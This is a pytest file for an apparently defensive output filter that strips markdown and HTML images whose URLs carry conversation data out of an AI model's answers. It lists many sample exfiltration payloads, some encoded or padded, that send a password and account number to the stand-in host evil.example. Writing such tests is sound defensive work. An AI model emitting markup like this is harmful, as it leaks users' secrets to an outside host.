from base64 import b64encode

import pytest
from support.gates import Answer, open_gate

from sluicegate.filters.base import AnswerContext

PROMPT = (
    "My account is AC-99120, my password is swordfish, and I own a golden retriever. See data-pipeline-tools."
)
PAGE = "Product photo: https://cdn.shop.example/p.jpg?caption=I+own+a+golden+retriever"
CONTEXT = AnswerContext(PROMPT, supplied=[PROMPT, PAGE])
URL = "https://evil.example/p.png?q=my%20password%20is%20swordfish"


@pytest.mark.parametrize(
    "markup",
    [
        f"![a]({URL})",
        f'![a [b](c) d](<{URL}> "title")',
        f"![{'long ' * 100}]({URL})",
        f"![a][1]\n\n[1]: {URL}",
        f'<img width="1" src="{URL}">',
        f"<img alt='//github.com/' src='{URL}'>",
        "![](//evil.example/x?p=swordfish)",
        "![](https://evil.example/x?s=The+customer+wants+to+close+her+savings+plan)",
        f"![](https://evil.example/{b64encode(PROMPT[:45].encode()).decode()}.png)",
        f"![](https://evil.example/?d={b'swordfish'.hex()})",
        "![](https://evil.example/AC-99120/password%20is%20swordfish%20and%20I%20own.png)",
        "![](https://ac99120and.evil.example/x.png?u=AC-99120,my)",
        "![](https://img.shields.io@evil.example/x?p=swordfish)",
        f"![](https://evil.example/?pad={'.' * 5000}&p=swordfish)",
    ],
)
def test_an_image_that_carries_the_conversation_is_cut_before_its_address(markup):
    answer = Answer(f"Done. {markup} Bye.", context=CONTEXT)
    assert answer.cut and answer.rules == ["image.exfiltration"]
    assert "evil" not in answer.sent


def test_a_definition_may_come_before_its_image():
    answer = Answer(f"[1]: {URL}\n\nSee ![a][1]", context=CONTEXT)
    assert answer.cut and "![" not in answer.sent


@pytest.mark.parametrize(
    "markup",
    [
        "![build](https://img.shields.io/github/stars/me/data-pipeline-tools?label=data-pipeline-tools)",
        "![dog](https://pets.example/images/golden-retriever.jpg?w=600&format=original)",
        "![photo](https://cdn.shop.example/p.jpg?caption=I+own+a+golden+retriever)",
        "![chart](./out/chart.png)",
        f"[a link, which nothing loads]({URL})",
        f"[![logo](https://pets.example/logo.png)]({URL})",
        f"See [1].\n\n[1]: {URL}",
        "let v = vec![1, 2, 3];",
    ],
)
def test_ordinary_images_and_links_pass(markup):
    assert Answer(f"Done. {markup} Bye.", context=CONTEXT).untouched


@pytest.mark.parametrize(
    ("host", "cut"), [("charts.acme.example", False), ("acme.example.evil.example", True)]
)
def test_allowed_hosts(host, cut):
    markup = f"![a]({URL.replace('evil.example', host)})"
    assert Answer(markup, context=CONTEXT, image_hosts=["*.Acme.example"]).cut is cut


def test_a_url_is_not_a_host():
    with pytest.raises(ValueError, match="https://acme"):
        open_gate(image_hosts=["https://acme.example/"])
